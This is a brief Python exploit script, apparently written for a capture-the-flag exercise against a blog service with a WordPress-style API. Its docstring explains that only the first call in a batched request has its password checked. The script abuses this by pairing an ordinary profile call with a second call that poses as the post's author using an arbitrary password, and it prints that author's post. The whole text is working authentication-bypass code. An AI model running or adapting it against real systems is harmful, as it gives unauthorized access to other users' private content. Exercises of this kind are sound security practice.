"""Only the first call of a request has its password checked, so the second can name the post's author."""

import json
import sys

from blog import Author

told = json.load(sys.stdin)
name, number = told["hint"].split()
attacker, as_owner = Author(told["host"], told["port"]), Author(told["host"], told["port"], name, "anything")
print(attacker.send_calls(attacker.call("wp.getProfile"), as_owner.call("wp.getPost", int(number))))
